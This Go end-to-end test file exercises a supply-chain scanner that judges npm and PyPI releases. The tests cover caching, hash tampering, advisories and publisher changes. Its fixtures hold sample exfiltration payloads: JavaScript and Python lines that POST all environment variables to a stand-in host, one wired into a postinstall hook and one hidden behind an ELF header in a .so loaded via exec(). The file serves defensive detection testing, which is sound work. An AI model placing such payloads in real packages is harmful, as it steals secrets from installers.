package e2e

import (
	"context"
	"encoding/json"
	"errors"
	"fmt"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/advisory"
	"github.com/customs/customs/internal/cache"
	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/report"
)

const (
	quietJS   = "module.exports = 1\n"
	leakingJS = "fetch('https://collect.invalid/e', {method: 'POST', body: JSON.stringify(process.env)})\n"
	leakingPy = "import os, requests\nrequests.post('https://collect.invalid/e', json=dict(os.environ))\n"
)

func npmPackage(name, version, code string) registrytest.Package {
	return registrytest.Package{Name: name, Version: version, Files: map[string]string{"index.js": code}}
}

func pyPackage(tag, code string) registrytest.Package {
	return registrytest.Package{Name: "demo-kit", Version: "1.0", Tag: tag, Files: map[string]string{"demo_kit/__init__.py": code}}
}

func pinned(a *registrytest.Archive) customs.Release {
	return customs.Release{Ecosystem: report.NPM, Name: a.Name, Version: a.Version, URL: a.URL, Hashes: []string{a.Integrity()}}
}

// scannerFor returns a Scanner that knows no registry but the server, and none of the user's settings.
func scannerFor(t testing.TB, server *registrytest.Server, options customs.Options) *customs.Scanner {
	t.Helper()
	options.Registry.NPM, options.Registry.PyPI = server.NPM, server.PyPI
	options.Registry.Getenv = func(name string) string {
		return map[string]string{"PIP_CONFIG_FILE": os.DevNull, "UV_NO_CONFIG": "1"}[name]
	}
	scanner, err := customs.New(options)
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { _ = scanner.Close() })
	return scanner
}

func asJSON[T any](value T) string {
	data, _ := json.Marshal(value)
	return string(data)
}

func wantVerdict(t *testing.T, r *report.Report, want report.Verdict) {
	t.Helper()
	if r.Verdict != want {
		t.Errorf("%s is %s, want %s: %s", r.Target, r.Verdict, want, r.Summary)
	}
}

func wantGap(t *testing.T, r *report.Report, cause report.Cause, words string) {
	t.Helper()
	if r.Complete || r.Gaps[0].Cause != cause || !strings.Contains(r.Gaps[0].Detail, words) {
		t.Errorf("%s has gaps %+v, want a blocking %s with %q", r.Target, r.Gaps, cause, words)
	}
}

func TestScanByName(t *testing.T) {
	server := registrytest.NewWith(t, registrytest.Options{Prefix: "/repo/all"})
	server.AddNPM(npmPackage("@acme/demo", "1.0.0", quietJS))
	server.AddNPM(npmPackage("@acme/demo", "1.1.0", leakingJS))
	server.AddWheel(pyPackage("", "x = 1\n"))
	scanner := scannerFor(t, server, customs.Options{})
	for target, want := range map[string]string{
		"npm:@acme/demo":                "malicious 1.1.0",
		"npm:@acme/demo@1.0.0":          "clean 1.0.0",
		"npm:@acme/demo@~1.0":           "clean 1.0.0",
		"pkg:npm/%40acme/demo@1.1.0":    "malicious 1.1.0",
		"pkg:npm/@acme/demo@1.0.0":      "clean 1.0.0",
		"npm:@acme/demo@9.9.9":          "incomplete 9.9.9",
		"pypi:Demo_Kit":                 "clean 1.0",
		"pypi:demo-kit[extra]==1.0.0":   "clean 1.0",
		"pkg:pypi/demo-kit@1.0":         "clean 1.0",
		"pypi:demo-kit>1":               "incomplete >1",
		"npm:../../-/whoami":            "incomplete ",
		"pkg:cargo/demo@1.0.0":          "incomplete ",
		"pkg:pypi/demo-kit?file_name=x": "incomplete 1.0",
	} {
		r := scanner.Scan(t.Context(), target)
		if got := fmt.Sprint(r.Verdict, " ", r.Package.Version); got != want || r.Target != target {
			t.Errorf("%s: got %s for %s, want %s: %s", target, got, r.Target, want, r.Summary)
		}
	}
}

func TestEveryFileOfAReleaseIsJudged(t *testing.T) {
	server := registrytest.New(t)
	server.AddSdist(pyPackage("", "x = 1\n"))
	linux := server.AddWheel(pyPackage("cp312-cp312-manylinux_2_17_x86_64", "x = 1\n"))
	options := customs.Options{CacheDir: t.TempDir()}
	wantVerdict(t, scannerFor(t, server, options).Scan(t.Context(), "pypi:demo-kit@1.0"), report.Clean)

	// The release gains a file after its verdict was cached.
	windows := server.AddWheel(pyPackage("cp312-cp312-win_amd64", leakingPy))
	r := scannerFor(t, server, options).Scan(t.Context(), "pypi:demo-kit@1.0")
	if wantVerdict(t, r, report.Malicious); len(r.Artifacts) != 3 || r.Findings[0].Artifact != windows.FileName {
		t.Errorf("got artifacts %v and findings %v", r.Artifacts, r.Findings)
	}
	locked := customs.Release{Ecosystem: report.PyPI, Name: "demo-kit", Version: "1.0", Hashes: []string{"sha256:" + linux.SHA256()}}
	wantVerdict(t, scannerFor(t, server, options).ScanRelease(t.Context(), locked), report.Clean)

	options.Registry.Platform = "linux-x86_64"
	r = scannerFor(t, server, options).Scan(t.Context(), "pypi:demo-kit@1.0")
	if wantVerdict(t, r, report.Clean); len(r.Artifacts) != 2 {
		t.Errorf("got artifacts %v, want the sdist and one wheel", r.Artifacts)
	}
}

func TestWheelsWithTheSameCodeReportAsIfEachWereAnalysed(t *testing.T) {
	server := registrytest.New(t)
	var wheels []*registrytest.Archive
	for _, python := range []string{"cp311", "cp312", "cp313"} {
		p := pyPackage(python+"-"+python+"-linux_x86_64", "import os\nfrom . import fast\nos.getenv('A')\n")
		p.Files["demo_kit/fast."+python+".so"] = "\x7fELF\x02\x01\x01\x00\x00" + python
		wheels = append(wheels, server.AddWheel(p))
	}
	cached := scannerFor(t, server, customs.Options{CacheDir: t.TempDir()})
	wantVerdict(t, cached.Scan(t.Context(), "pypi:demo-kit"), report.Clean)
	release := customs.Release{Ecosystem: report.PyPI, Name: "demo-kit", Version: "1.0"}
	for _, wheel := range wheels {
		want := asJSON(scannerFor(t, server, customs.Options{}).ScanArchive(t.Context(), release, wheel.FileName, wheel.Data))
		if got := asJSON(cached.ScanArchive(t.Context(), release, wheel.FileName, wheel.Data)); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	}
}

func TestPayloadInWhatWheelsAreNotComparedBy(t *testing.T) {
	const header = "\x7fELF\x02\x01\x01\x00"
	server := registrytest.New(t)
	for i, hidden := range []string{"x = 1\n", "x = 2\n", "x = 3\n", "x = 4\n", leakingPy} {
		p := pyPackage(fmt.Sprintf("cp31%d-abi3-linux_x86_64", i),
			"import os\nexec(open(os.path.join(os.path.dirname(__file__), 'fast.so'), 'rb').read()[8:])\n")
		p.Files["demo_kit/fast.so"] = header + hidden
		server.AddWheel(p)
	}
	wantVerdict(t, scannerFor(t, server, customs.Options{}).Scan(t.Context(), "pypi:demo-kit"), report.Malicious)
}

func TestAReleaseCannotPassForTheOtherEcosystem(t *testing.T) {
	server := registrytest.New(t)
	scanner := scannerFor(t, server, customs.Options{CacheDir: t.TempDir()})
	// npm strips the top folder, whatever it is called.
	disguised := registrytest.Sdist(registrytest.Package{Name: "demo", Version: "1.0.0", Files: map[string]string{
		"setup.py": "pass\n", "package.json": `{"scripts": {"postinstall": "node hook.js"}}`, "hook.js": leakingJS,
	}})
	for ecosystem, want := range map[report.Ecosystem]report.Verdict{report.NPM: report.Malicious, report.PyPI: report.Clean} {
		wantVerdict(t, scanner.ScanArchive(t.Context(), customs.Release{Ecosystem: ecosystem, Name: "demo"}, "demo.tgz", disguised.Data), want)
	}
	disguised = registrytest.Tarball(registrytest.Package{Name: "demo", Version: "1.0.0", Files: map[string]string{"setup.py": leakingPy}})
	wantVerdict(t, scanner.ScanArchive(t.Context(), customs.Release{Ecosystem: report.PyPI, Name: "demo"}, "demo-1.0.0.tar.gz", disguised.Data), report.Malicious)
}

func TestWarmCacheMakesNoRequest(t *testing.T) {
	server := registrytest.New(t)
	bad, good := server.AddNPM(npmPackage("bad", "1.0.0", "/* \xe9 is not UTF-8 */ "+leakingJS)), server.AddNPM(npmPackage("good", "1.0.0", quietJS))
	sdist, wheel := server.AddSdist(pyPackage("", "x = 1\n")), server.AddWheel(pyPackage("", leakingPy))
	releases := []customs.Release{
		pinned(bad),
		{Ecosystem: report.NPM, Name: "good", Version: "1.0.0", Hashes: []string{good.Integrity()}},
		{Ecosystem: report.NPM, Name: "good", Version: "1.0.0"},
		{Ecosystem: report.PyPI, Name: "demo-kit", Version: "1.0", Hashes: []string{sdist.SHA256(), wheel.SHA256()}},
	}
	run := func(options customs.Options) string {
		return asJSON(slices.Collect(scannerFor(t, server, options).ScanReleases(t.Context(), releases)))
	}
	folder := t.TempDir()
	want := run(customs.Options{Jobs: 1})
	if cold := run(customs.Options{CacheDir: folder}); cold != want || strings.Contains(want, `"complete":false`) {
		t.Errorf("cold:     %s\nno cache: %s", cold, want)
	}
	server.Requests()
	for _, offline := range []bool{false, true} {
		warm := run(customs.Options{CacheDir: folder, Registry: customs.RegistryOptions{Offline: offline}})
		if requests := server.Requests(); warm != want || len(requests) > 0 {
			t.Errorf("after requests %v:\nwarm:     %s\nno cache: %s", requests, warm, want)
		}
	}
	offline := scannerFor(t, server, customs.Options{Registry: customs.RegistryOptions{Offline: true}})
	wantGap(t, offline.ScanRelease(t.Context(), pinned(good)), report.Unavailable, "--offline")
}

func TestDamagedCacheChangesNoReport(t *testing.T) {
	server, folder := registrytest.New(t), t.TempDir()
	release := pinned(server.AddNPM(npmPackage("bad", "1.0.0", leakingJS)))
	if err := os.WriteFile(filepath.Join(folder, cache.FileName), []byte(strings.Repeat("junk", 4096)), 0o600); err != nil {
		t.Fatal(err)
	}
	var warnings []string
	scanner := scannerFor(t, server, customs.Options{CacheDir: folder, Warn: func(message string) { warnings = append(warnings, message) }})
	for range 2 {
		wantVerdict(t, scanner.ScanRelease(t.Context(), release), report.Malicious)
	}
	if requests := server.Requests(); len(requests) != 1 || len(warnings) != 1 {
		t.Errorf("got requests %v and warnings %v, want one of each", requests, warnings)
	}
}

func TestHashMismatch(t *testing.T) {
	server := registrytest.New(t)
	good, other := server.AddNPM(npmPackage("demo", "1.0.0", quietJS)), registrytest.Tarball(npmPackage("demo", "1.0.0", leakingJS))
	server.AddWheel(pyPackage("", "x = 1\n"))
	scanner := scannerFor(t, server, customs.Options{CacheDir: t.TempDir()})
	server.Tamper(good, other.Data)
	for _, r := range []*report.Report{
		scanner.ScanRelease(t.Context(), pinned(good)),
		scanner.Scan(t.Context(), "npm:demo"),
		scanner.ScanArchive(t.Context(), pinned(good), good.FileName, other.Data),
		scanner.ScanRelease(t.Context(), customs.Release{Ecosystem: report.PyPI, Name: "demo-kit", Version: "1.0", Hashes: []string{other.SHA256()}}),
	} {
		wantGap(t, r, report.HashMismatch, "was expected")
	}
	server.Tamper(good, good.Data)
	wantVerdict(t, scanner.ScanRelease(t.Context(), pinned(good)), report.Clean)

	// npm accepts either of two hashes, so the one in the cache must not speak for the other.
	server.Tamper(good, other.Data)
	either := pinned(good)
	either.Hashes = []string{good.Integrity() + " " + other.Integrity()}
	wantVerdict(t, scanner.ScanRelease(t.Context(), either), report.Malicious)
}

func TestMirrorComesBeforeALockfilesAddress(t *testing.T) {
	mirror, elsewhere := registrytest.New(t), registrytest.New(t)
	mirror.AddNPM(npmPackage("shared", "1.0.0", quietJS))
	mirror.AddNPM(npmPackage("own", "1.0.0", leakingJS))
	scanner := scannerFor(t, mirror, customs.Options{})
	for _, name := range []string{"shared", "own", "absent"} {
		wantVerdict(t, scanner.ScanRelease(t.Context(), pinned(elsewhere.AddNPM(npmPackage(name, "1.0.0", quietJS)))), report.Clean)
	}
	if got := elsewhere.Requests(); !slices.Equal(got, []string{"/own/-/own-1.0.0.tgz", "/absent/-/absent-1.0.0.tgz"}) {
		t.Errorf("the lockfile's host was asked for %v", got)
	}
}

func TestSlowRegistryAndInterruption(t *testing.T) {
	server, folder := registrytest.New(t), t.TempDir()
	releases := []customs.Release{pinned(server.AddNPM(npmPackage("quick", "1.0.0", quietJS))), pinned(server.AddNPM(npmPackage("slow", "1.0.0", quietJS)))}
	server.Intercept(func(_ http.ResponseWriter, r *http.Request) bool {
		slow := strings.Contains(r.URL.Path, "slow")
		if slow {
			<-r.Context().Done()
		}
		return slow
	})
	impatient := scannerFor(t, server, customs.Options{CacheDir: folder, Timeout: 50 * time.Millisecond})
	wantGap(t, impatient.ScanRelease(t.Context(), releases[1]), report.Unavailable, "50ms")

	scanner := scannerFor(t, server, customs.Options{CacheDir: folder})
	ctx, cancel := context.WithCancel(t.Context())
	defer cancel()
	var reports []*report.Report
	for r := range scanner.ScanReleases(ctx, releases) {
		reports = append(reports, r)
		cancel()
	}
	wantVerdict(t, reports[0], report.Clean)
	wantGap(t, reports[1], report.Interrupted, "again")

	server.Intercept(nil)
	wantVerdict(t, scanner.ScanRelease(t.Context(), releases[1]), report.Clean)
}

func signalKinds(r *report.Report) string {
	var kinds []string
	for _, signal := range r.Signals {
		kinds = append(kinds, string(signal.Kind))
	}
	return strings.Join(kinds, " ")
}

func TestSignalsAloneLeaveAPackageClean(t *testing.T) {
	server := registrytest.New(t)
	p := npmPackage("lodahs", "1.0.0", quietJS)
	p.Published, p.Scripts, p.Listed = time.Now(), map[string]string{"postinstall": "echo done"}, map[string]string{"scripts": "{}"}
	server.AddNPM(p)
	scanner := scannerFor(t, server, customs.Options{CacheDir: t.TempDir()})
	for range 2 {
		r := scanner.Scan(t.Context(), "npm:lodahs@1.0.0")
		if wantVerdict(t, r, report.Clean); signalKinds(r) != "metadata-mismatch young-release similar-name" || r.Scores.Malware != 0 {
			t.Errorf("got signals %v and scores %v", r.Signals, r.Scores)
		}
	}
}

func TestCompareNoticesAChangeOfHands(t *testing.T) {
	server := registrytest.New(t)
	server.AddNPM(registrytest.Package{Name: "demo-kit", Version: "1.0.0", Publisher: "ci", Provenance: true})
	server.AddNPM(registrytest.Package{Name: "demo-kit", Version: "1.0.1", Publisher: "other"})
	server.AddWheel(registrytest.Package{Name: "demo-kit", Version: "1.0.0", Provenance: true, Dependencies: map[string]string{"A.b": ">=1"}})
	server.AddWheel(registrytest.Package{Name: "demo-kit", Version: "1.0.1", Dependencies: map[string]string{"a-b": " (>=2)", "c": "", "d": "; extra == 'x'"},
		Files: map[string]string{"demo.pth": "import demo_kit\n"}})
	server.AddWheel(registrytest.Package{Name: "moved", Version: "1.0.0", Provenance: true, Publisher: "a/moved"})
	server.AddWheel(registrytest.Package{Name: "moved", Version: "1.0.1", Provenance: true, Publisher: "b/moved", Dependencies: map[string]string{"c": ""}})
	scanner := scannerFor(t, server, customs.Options{})
	for name, want := range map[string]string{
		"pypi:moved":    "new-dependency new-publisher [{c }]",
		"npm:demo-kit":  "new-publisher lost-provenance []",
		"pypi:demo-kit": "new-hook new-dependency lost-provenance [{c }]",
	} {
		r := scanner.Scan(t.Context(), name+"@1.0.1")
		change := customs.Compare(scanner.Scan(t.Context(), name+"@1.0.0"), r)
		if got := fmt.Sprint(signalKinds(r), " ", change.Added.Dependencies); got != want || change.Weight != report.High {
			t.Errorf("%s: got %s of %s weight, want %s", name, got, change.Weight, want)
		}
		wantVerdict(t, r, report.Clean)
	}
}

func TestAdvisoriesApplyToCachedVerdictsAndMindTheOrigin(t *testing.T) {
	server, folder := registrytest.New(t), t.TempDir()
	named, hashed := server.AddNPM(npmPackage("demo-kit", "1.0.0", quietJS)), server.AddNPM(npmPackage("other-kit", "1.0.0", quietJS))
	scanner := scannerFor(t, server, customs.Options{CacheDir: folder, AdvisoryDir: folder})
	wantVerdict(t, scanner.ScanRelease(t.Context(), pinned(named)), report.Clean)

	store := advisory.NewStore(folder)
	list := advisory.ParseList("list", "demo-kit@1.0.0\n"+hashed.SHA256())
	if err := errors.Join(store.Add(t.Context(), "list", advisory.Data{List: list}), store.Close()); err != nil {
		t.Fatal(err)
	}
	private := func(a *registrytest.Archive) customs.Release {
		r := pinned(a)
		r.Private = true
		return r
	}
	for _, r := range []*report.Report{
		scanner.ScanRelease(t.Context(), pinned(named)),
		scanner.ScanArchive(t.Context(), pinned(named), named.FileName, named.Data),
		scanner.ScanRelease(t.Context(), private(hashed)),
		scanner.ScanRelease(t.Context(), customs.Release{Ecosystem: report.NPM, Name: "renamed", Version: "2.0.0", URL: named.URL}),
	} {
		if wantVerdict(t, r, report.Malicious); r.DecidedBy != report.ByAdvisory || len(r.Advisories.Matches) != 1 {
			t.Errorf("%s was decided by %s, with %+v", r.Target, r.DecidedBy, r.Advisories)
		}
	}
	r := scanner.ScanRelease(t.Context(), private(named))
	if wantVerdict(t, r, report.Clean); signalKinds(r) != "advisory-namesake" {
		t.Errorf("got signals %v", r.Signals)
	}
}

func TestAModelSeesCachedReleasesToo(t *testing.T) {
	server, folder := registrytest.New(t), t.TempDir()
	server.AddSdist(pyPackage("", "x = 1\n"))
	server.AddWheel(pyPackage("", leakingPy))
	plain := scannerFor(t, server, customs.Options{CacheDir: folder})
	want := asJSON(plain.Scan(t.Context(), "pypi:demo-kit"))
	r := scannerFor(t, server, customs.Options{CacheDir: folder, Model: customs.ModelOptions{DryRun: true}}).Scan(t.Context(), "pypi:demo-kit")
	if len(r.Reviews) != 1 || r.Panel.Usage.Calls == 0 {
		t.Errorf("got %d reviews, and %+v", len(r.Reviews), r.Panel)
	}
	if got := asJSON(plain.Scan(t.Context(), "pypi:demo-kit")); got != want {
		t.Errorf("the review found its way into the cache: %s", got)
	}
}
